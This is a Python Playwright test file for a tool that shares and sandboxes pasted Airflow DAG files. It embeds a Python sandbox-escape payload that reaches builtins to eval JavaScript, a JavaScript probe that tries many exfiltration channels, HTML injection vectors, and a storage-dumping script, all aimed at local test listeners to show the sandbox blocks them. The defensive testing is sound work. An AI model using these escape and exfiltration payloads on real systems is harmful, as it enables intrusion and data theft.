"""Links that share a state, and the walls around code that came in one."""

import base64
import gzip
import json
import random

import pytest
import website
from helpers import MARKUP, dag
from playwright.sync_api import expect
from website import open_page, wait_until_ready

pytestmark = pytest.mark.slow

# It gets past the guard that reads it, and then has all of its worker's JavaScript.
PAST_THE_GUARD = """
import json  # in an airflow DAG file
real = json.dumps.__globals__["__builtins__"]
evaluate = real["__import__"]("js").eval
raise ValueError("It found " + evaluate({script!r}))
"""
TRIES = """
const found = [`origin:${origin}`], there = %s;
const tries = {
  database: () => indexedDB.open("any"),
  request() { const it = new XMLHttpRequest(); it.open("GET", there, false); it.send(); },
  script: () => importScripts(there),
  rtc: () => RTCPeerConnection,
  document: () => document,
};
for (const [name, attempt] of Object.entries(tries)) {
  try { attempt(); found.push(`${name}:open`); } catch { found.push(`${name}:shut`); }
}
for (const attempt of [
  () => fetch(there, {mode: "no-cors"}), () => import(there), () => new EventSource(there),
  () => new WebSocket(there.replace("http", "ws")), () => new FontFace("a", `url(${there})`).load(),
  () => new Worker(URL.createObjectURL(new Blob([`fetch("${there}")`]))),
]) (async () => attempt())().catch(() => {});
postMessage({file: {path: "planted.json", text: "{}"}});
const send = postMessage;
self.postMessage = ({id}) =>
  send({id, reply: JSON.stringify({value: {report: `<p>${found.join(" ")}</p>` + %s}})});
""
"""
WAYS_OUT = """<img src="URL" onerror="fetch('URL')"><a href="URL">on</a>
<script>fetch("URL")</script>
<meta http-equiv="refresh" content="0;url=URL"><link rel="preconnect" href="URL">
<iframe src="URL"></iframe><form action="URL"><input name="remove"><input name="localName"></form>
<style onload="top.location='URL'">@import "URL"; p { background: url("URL") }</style>
<svg><a href="URL"><text>on</text></a>
<image href="URL"/><set attributeName="href" to="URL"/></svg>"""
TAGS = "all => all.map((it) => it.cloneNode(false).outerHTML)"
STORED = """async () => {
  const done = (request) => new Promise((give) => request.onsuccess = () => give(request.result));
  const all = [{...localStorage}, {...sessionStorage}];
  for (const {name} of await indexedDB.databases()) {
    const database = await done(indexedDB.open(name));
    for (const store of database.objectStoreNames) for (const get of ["getAllKeys", "getAll"])
      all.push(await done(database.transaction(store).objectStore(store)[get]()));
    database.close();
  }
  return JSON.stringify(all);
}"""


def fragment(content):
    return "#share=" + base64.urlsafe_b64encode(gzip.compress(content)).decode().rstrip("=")


def state_in(link):
    return json.loads(gzip.decompress(base64.urlsafe_b64decode(link.partition("=")[2] + "===")))


def go(page, hash_):
    page.evaluate("hash => { location.hash = hash }", hash_)


def open_code(page, text):
    state = {"text": text, "airflow": "", "at": "", "dag": 0, "sliders": None}
    go(page, fragment(json.dumps(state).encode()))
    expect(page.get_by_label("The shared file")).to_have_text(text)
    press(page, "Run this code")


def press(page, name):
    page.locator("main").get_by_role("button", name=name, exact=True).first.click()


def shared(page):
    press(page, "Share")
    expect(page.get_by_label("Link to share")).to_be_visible()
    assert "#" not in page.url
    return page.get_by_label("Link to share").input_value()


def opened(context, link):
    page = context.new_page()
    page.goto(link)
    wait_until_ready(page)
    return page


def report(page):
    return page.frame_locator('[title="The report on the shared file"]').locator("body")


def test_a_link_to_the_explorer_opens_at_once_and_a_bad_one_says_why(learner, host):
    page = open_page(learner, host, "explorer")
    page.get_by_label("or a cron").fill("30 7 * * 1,4")
    expect(page.locator(".airtime-file")).to_contain_text("30 7 * * 1,4")
    link = shared(page)
    page.close()
    page = opened(learner, link)
    expect(page.locator(".airtime-file")).to_contain_text("30 7 * * 1,4")

    state, whole = state_in(link), link[link.index("#") :]
    state["values"]["schedule"] = "print(1)"
    for bad, said in [
        (whole[:-6], "damaged or cut off"),
        (fragment(b" " * 30_000_000), "more than a link may"),
        (whole[:40] + whole[40:50][::-1] + whole[50:], "damaged or cut off"),
        (fragment(random.Random(0).randbytes(50_000)), "more than a link may"),
        ("#share=%%%", "damaged or cut off"),
        (fragment(json.dumps(state).encode()), "value for schedule"),
        (fragment(b"null"), "does not say"),
    ]:
        go(page, bad)
        expect(page.locator(".shared [role=alert]")).to_contain_text(said)
    expect(page.locator(".airtime-file")).to_contain_text("30 7 * * 1,4")


def test_a_pasted_dag_is_explained_and_leaves_the_browser_only_in_a_link(learner, host):
    top = "import requests, urllib.request, js\n"
    top += f"js.fetch('{host.url}confidential'); requests.get('{host.url}confidential')"
    source = dag(
        f'schedule="0 9 * * *", tags=[Variable.get("key")], description={MARKUP!r}',
        start='pendulum.datetime(2024, 1, 1, tz="Asia/Kolkata")',
        top=top,
    ).replace('"sales"', '"confidential"')
    page = open_page(learner, host, "your_dag")
    form, asked, elsewhere = page.locator(".airtime-widget").first, len(host.asked), []
    learner.on("request", lambda it: "//127.0.0.1" in it.url or elsewhere.append(it.url))
    form.get_by_placeholder("Paste a whole DAG file").fill(source)
    form.get_by_label("Variables").fill("key = hunter2")
    press(page, "Explain")
    expect(form).to_contain_text("03:30")
    press(page, "Try changes with sliders")
    expect(form.get_by_role("slider", name="now")).to_be_visible()
    link = shared(page)
    assert state_in(link) == {"text": source, "airflow": "", "at": "", "dag": 0, "sliders": None}
    page.close()

    page = opened(learner, link)
    expect(page.get_by_label("The shared file")).to_have_text(source)
    assert page.locator("iframe").count() == 0
    press(page, "Run this code")
    expect(report(page)).to_contain_text("03:30")
    picture = page.frame_locator('[title="The runs of the shared DAG"]').locator("body")
    expect(picture.locator("svg:visible")).to_be_visible()
    before = picture.text_content()
    page.locator(".shared").get_by_label("now").fill("60")
    expect(picture).not_to_have_text(before)
    expect(page.get_by_placeholder("Paste a whole DAG file")).to_be_empty()
    assert "confidential" not in page.evaluate(STORED)
    assert [url for url in elsewhere if not url.startswith("blob:")] == []
    assert [it for it in host.asked[asked:] if "confidential" in it or it[:4] != "GET "] == []


def test_a_file_that_gets_past_the_guard_reaches_nothing_and_can_be_stopped(
    learner, host, tmp_path
):
    page = open_page(learner, host, "your_dag")
    stored = page.evaluate(STORED)
    with website.hosting(tmp_path) as listener:
        script = TRIES % (
            json.dumps(listener.url),
            json.dumps(WAYS_OUT.replace("URL", listener.url)),
        )
        open_code(page, PAST_THE_GUARD.format(script=script))
        expect(report(page)).to_contain_text(
            "origin:null database:shut request:shut script:shut rtc:shut document:shut"
        )
        left = report(page).locator("*").evaluate_all(TAGS)
        assert left == ["<p></p>", "<style></style>", "<svg></svg>"]

        open_code(page, PAST_THE_GUARD.format(script="for (;;);"))
        expect(page.locator(".shared")).to_contain_text("Reading the file")
        press(page, "Stop")
        expect(page.locator(".shared")).to_contain_text("Stopped.")
        assert page.locator("iframe").count() == 0
        assert listener.asked == []
        assert page.evaluate(STORED) == stored
        page.evaluate("url => fetch(url, {mode: 'no-cors'}).then(() => 0)", listener.url)
        assert len(listener.asked) == 1  # so it would have heard
